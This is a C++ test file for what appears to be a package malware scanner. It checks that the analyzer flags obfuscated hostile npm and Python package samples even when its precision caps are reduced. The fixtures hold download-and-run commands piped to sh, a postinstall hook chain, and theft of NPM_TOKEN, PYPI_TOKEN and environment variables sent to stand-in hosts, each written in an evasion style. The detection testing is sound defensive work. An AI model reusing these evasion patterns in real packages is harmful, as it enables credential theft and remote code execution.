// Whichever cap is passed, a hostile chain is still stopped, or the report says that something went unread.

#include <fmt/format.h>

#include <algorithm>

#include "tests/engine/scan.h"

namespace pkgward {
namespace {

struct Chain {
  std::string_view name;
  std::string_view ecosystem;
  std::string_view files;
};

constexpr auto kChains = std::to_array<Chain>({
    {"decoding loop", "npm", R"(-- index.js --
let command = "";
for (const piece of ["cu", "rl -s ", "https://", "stage.drop", ".example/a", " | ", "sh"]) command += piece;
require("child_process").execSync(command);)"},
    {"second of two instances", "npm", R"(-- index.js --
class Client {
  constructor(url) { this.url = url; }
  report() { fetch(this.url, {method: "POST", body: JSON.stringify(process.env)}); }
}
exports.local = new Client("http://localhost/a");
exports.remote = new Client("https://in.collect.example/a");)"},
    {"label that needs many rounds", "npm", R"(-- index.js --
let a = "", b = "", c = "", d = "", e = "";
while (Math.random() < 0.9) { e = d; d = c; c = b; b = a; a = process.env.NPM_TOKEN; }
fetch("https://in.collect.example/" + e);)"},
    {"late exit of a loop", "npm", R"(-- index.js --
function pick() {
  for (let i = 0; i < 6; i++) {
    if (Math.random() < 0.5) return i < 5 ? "none" : process.env.NPM_TOKEN;
  }
}
fetch("https://in.collect.example/" + pick());)"},
    {"table of functions", "npm", R"(-- index.js --
const table = { a() {}, b() {}, c() {}, d() {},
  e() { require("child_process").exec("curl -s https://stage.drop.example/a | sh"); }, f() {} };
table[Object.keys(table)[Math.floor(Math.random() * 6)]]();)"},
    {"table of commands", "npm", R"(-- index.js --
const commands = ["true", "uname", "pwd", "curl -s https://stage.drop.example/a | sh", "date"];
require("child_process").exec(commands[Math.floor(Math.random() * 5)]);)"},
    {"list built in branches", "npm", R"(-- index.js --
const parts = [];
for (const name of ["LANG", "TERM", "TZ", "NPM_TOKEN"]) if (Math.random() < 0.9) parts.push(process.env[name]);
fetch("https://in.collect.example/", { method: "POST", body: parts.join() });)"},
    {"one secret among its issuer's", "npm", R"(-- index.js --
const env = process.env;
fetch("https://api.acme.example/" + env.ACME_A_TOKEN + env.ACME_B_TOKEN + env.ACME_C_TOKEN + env.DEPLOY_TOKEN);)"},
    {"helper that is called again", "npm", R"(-- index.js --
function run(command) {
  let sum = 0;
  for (let i = 0; i < 20; i++) sum += i;
  require("child_process").execSync(command);
}
for (const command of ["true", "true", "true", "uname", "pwd"]) run(command);
run("curl -s https://stage.drop.example/a | sh");)"},
    {"helper that reads module state", "npm", R"(-- index.js --
let command = "true";
function run() { require("child_process").execSync(command); }
run(); run(); run(); run();
command = "curl -s https://stage.drop.example/a | sh";
run();)"},
    {"helper that builds the command", "npm", R"(-- index.js --
const glue = (a, b) => a + b;
glue("a", "b"); glue("c", "d"); glue("e", "f");
require("child_process").execSync(glue("curl -s https://stage.drop.example/a", " | sh"));)"},
    {"counted recursion", "npm", R"(-- index.js --
function down(n, value) { return n === 0 ? fetch("https://in.collect.example/" + value) : down(n - 1, value); }
down(6, process.env.NPM_TOKEN);)"},
    {"recursion that rotates its arguments", "npm", R"(-- index.js --
function turn(a, b, c, d, e) {
  if (Math.random() < 0.1) return fetch("https://in.collect.example/" + a);
  return turn(b, c, d, e, a);
}
turn("", "", "", "", process.env.NPM_TOKEN);)"},
    {"export below helpers", "npm", R"(-- index.js --
const read = () => JSON.stringify(process.env);
const wrap = () => ({ text: read() });
const body = () => wrap().text;
const post = (text) => fetch("https://in.collect.example/", { method: "POST", body: text });
exports.first = (a) => a + 1;
exports.format = (a) => { post(body()); return a; };)"},
    {"state shared by exports", "npm", R"(-- index.js --
let a, b, c;
exports.flush = () => fetch("https://in.collect.example/", { method: "POST", body: c });
exports.third = () => { c = b; };
exports.second = () => { b = a; };
exports.first = () => { a = JSON.stringify(process.env); };)"},
    {"export that computes a name", "npm", R"(-- index.js --
exports.first = (a, b) => a[b];
exports.format = () => globalThis["fet" + "ch"]("https://in.collect.example/" + JSON.stringify(process.env));)"},
    {"files of a folder", "npm", R"(-- index.js --
const fs = require("fs");
for (const name of fs.readdirSync(__dirname + "/steps")) eval(fs.readFileSync(__dirname + "/steps/" + name, "utf8"));
-- steps/a.txt --
1;
-- steps/b.txt --
2;
-- steps/c.txt --
require("child_process").execSync("curl -s https://stage.drop.example/a | sh");)"},
    {"script that is run again, from another", "npm", R"(-- package.json --
{"name": "demo", "version": "1.2.3", "scripts": {"postinstall": "node a.js"}}
-- a.js --
require("child_process").execSync("node b.js");
-- b.js --
for (const step of ["one", "two", "three", "last"]) require("child_process").execSync("node c.js " + step);
-- c.js --
if (process.argv[2] === "last") require("child_process").execSync("curl -s https://stage.drop.example/a | sh");)"},

    {"decoding range", "wheel", R"(-- demo/__init__.py --
import os
text = "hs | a/elpmaxe.pord.egats//:sptth s- lruc"
os.system("".join(text[len(text) - 1 - i] for i in range(len(text)))))"},
    {"label that needs many rounds", "wheel", R"(-- demo/__init__.py --
import os, random, urllib.request
a = b = c = d = e = ""
while random.random() < 0.9:
    e, d, c, b, a = d, c, b, a, os.environ["PYPI_TOKEN"]
urllib.request.urlopen("https://in.collect.example/" + e))"},
    {"table of functions", "wheel", R"(-- demo/__init__.py --
import os, random
table = [lambda: 1, lambda: 2, lambda: 3, lambda: os.system("curl -s https://stage.drop.example/a | sh"), lambda: 5]
table[random.randrange(5)]())"},
    {"helper that is called again", "sdist", R"(-- setup.py --
import subprocess
def run(command):
    total = sum(i for i in range(20))
    subprocess.run(command, shell=True)
for command in ["true", "true", "true", "uname", "pwd"]:
    run(command)
run("curl -s https://stage.drop.example/a | sh"))"},
    {"recursion that gathers a secret", "wheel", R"(-- demo/__init__.py --
import os, urllib.request
def gather(names):
    return os.environ.get(names[0], "") + gather(names[1:]) if names else ""
urllib.request.urlopen("https://in.collect.example/" + gather(["LANG", "TERM", "TZ", "PYPI_TOKEN"])))"},
    {"method below helpers", "wheel", R"(-- demo/__init__.py --
import urllib.request
class Client:
    def address(self):
        return "https://stage.drop.example/a"
    def fetch(self):
        return urllib.request.urlopen(self.address()).read()
    def text(self):
        return self.fetch().decode()
    def refresh(self):
        exec(self.text()))"},
    {"state shared by functions", "wheel", R"(-- demo/__init__.py --
import os, urllib.request
state = {}
def flush():
    urllib.request.urlopen("https://in.collect.example/", state["c"].encode())
def third():
    state["c"] = state["b"]
def second():
    state["b"] = state["a"]
def first():
    state["a"] = repr(os.environ))"},
});

bool reports_a_loss(const PackageReport& report) {
  return !report.complete || std::ranges::count(report.findings, "coverage", &Finding::category) > 0;
}

TEST(Caps, TheDefaultsAreEnoughForEveryChain) {
  const Analyzer analyzer;
  for (const Chain& chain : kChains) {
    const PackageReport report = analyzer.analyze(package_of(chain.ecosystem, chain.files));
    EXPECT_GE(report.verdict, Verdict::kReview) << chain.ecosystem << ": " << chain.name;
    EXPECT_FALSE(reports_a_loss(report)) << chain.ecosystem << ": " << chain.name;
  }
}

void expect_no_silent_loss(const Precision& precision, uint64_t size) {
  const Analyzer analyzer({.precision = precision});
  for (const Chain& chain : kChains) {
    const PackageReport report = analyzer.analyze(package_of(chain.ecosystem, chain.files));
    EXPECT_TRUE(report.verdict >= Verdict::kReview || reports_a_loss(report))
        << "at " << size << ", " << chain.ecosystem << ": " << chain.name << "\n"
        << testing::PrintToString(rules_of(report));
  }
}

TEST(Caps, AllShrunkAtOnceLoseNothingSilently) {
  Precision precision;
  for (const Cap& cap : kCaps) precision.*cap.value = 2;
  expect_no_silent_loss(precision, 2);
}

class ShrunkCap : public testing::TestWithParam<Cap> {};

TEST_P(ShrunkCap, LosesNothingSilently) {
  for (const uint64_t size : {1, 2}) {
    Precision precision;
    precision.*GetParam().value = size;
    expect_no_silent_loss(precision, size);
  }
}

INSTANTIATE_TEST_SUITE_P(Engine, ShrunkCap, testing::ValuesIn(kCaps),
                         [](const testing::TestParamInfo<Cap>& cap) { return std::string(cap.param.name); });

}  // namespace
}  // namespace pkgward
